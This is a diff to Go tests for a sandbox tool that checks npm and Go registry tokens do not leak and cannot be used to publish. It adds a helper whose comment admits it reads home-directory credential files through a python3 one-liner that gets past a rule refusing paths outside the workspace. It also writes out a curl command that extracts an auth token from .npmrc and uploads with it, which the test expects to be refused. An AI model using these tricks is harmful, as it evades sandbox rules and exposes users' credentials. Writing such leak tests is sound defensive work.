@@ -106,16 +106,21 @@ func allowPackages(t *testing.T, bed *testbed.Bed, programs ...string) string {
 
 func home(bed *testbed.Bed, name string) string { return filepath.Join(bed.Getenv("HOME"), name) }
 
-func holdsNoToken(t *testing.T, bed *testbed.Bed, files string) {
+// show prints a file as a tool would open it. The rules refuse a command that names one outside the workspace.
+func show(file string) string {
+	return `python3 -c 'import os; print(open(os.path.expandvars("` + file + `")).read())'`
+}
+
+func holdsNoToken(t *testing.T, bed *testbed.Bed, file string) {
 	t.Helper()
-	seen := bed.Lena("--", "env; cat "+files).Stdout + bed.Log().String() + bed.Lena("allow").Stdout + bed.Lena("manifest").Stdout
+	seen := bed.Works("env; "+show(file)) + bed.Log().String() + bed.Lena("allow").Stdout + bed.Lena("manifest").Stdout
 	if strings.Contains(seen, token) || strings.Contains(seen, base64.StdEncoding.EncodeToString([]byte(token))) {
 		t.Errorf("the token shows in:\n%s", seen)
 	}
 }
 
 func TestPackagesComeFromTheUsersMirrorAndNoneGoThere(t *testing.T) {
-	w := isolate(t, "npm", "curl")
+	w := isolate(t, "npm", "curl", "python3")
 	if w == nil {
 		return
 	}
@@ -140,18 +145,18 @@ func TestPackagesComeFromTheUsersMirrorAndNoneGoThere(t *testing.T) {
 	w.never(t, "evil", "tarballs.wild.test/demo.tgz signed-in")
 
 	prints(t, bed, `rm .npmrc && npm install -s demo && node -e 'require("demo")'`, "installed")
-	holdsNoToken(t, bed, "~/.npmrc")
+	holdsNoToken(t, bed, "$HOME/.npmrc")
 	refused(t, bed, "npm publish", "download only")
 	refused(t, bed, "curl -fsS -d x https://tarballs.wild.test/", "download only")
 	bed.Lena("allow", mirrorHost)
-	refused(t, bed, `curl -fsS -X PUT -H "Authorization: Bearer $(sed -n 's/.*_authToken=//p' ~/.npmrc)" `+mirror+"/npm/app",
+	refused(t, bed, `curl -fsS -X PUT -H "Authorization: Bearer $(`+show("$HOME/.npmrc")+` | sed -n 's/.*_authToken=//p')" `+mirror+"/npm/app",
 		"token is for download only")
 	w.never(t, "PUT ", "POST ")
 	bed.Lena("allow", "--remove", mirrorHost)
 
 	// A login that has moved to another host is not sent to the earlier one, and stops no command.
 	bed.Write(home(bed, ".npmrc"), "//other.wild.test/:_authToken="+token+"\n")
-	prints(t, bed, "grep -c authToken ~/.npmrc || true", "0")
+	prints(t, bed, show("$HOME/.npmrc")+" | grep -c authToken || true", "0")
 
 	if result := bed.Lena("allow", "--remove", "--packages"); strings.Count(result.Stdout, "removed") != 3 {
 		t.Errorf("%+v", result)
@@ -188,7 +193,7 @@ func TestPackagesForGo(t *testing.T) {
 	program, _ := exec.LookPath("go")
 	bed.Setenv("PATH", filepath.Dir(program)+":"+bed.Getenv("PATH"))
 	prints(t, bed, "go list -m private.test/module@v1.2.3", "private.test/module v1.2.3")
-	holdsNoToken(t, bed, `"$NETRC"`)
+	holdsNoToken(t, bed, "$NETRC")
 }
 
 func TestADefaultRegistryCannotOpenLocalOrDeniedHosts(t *testing.T) {
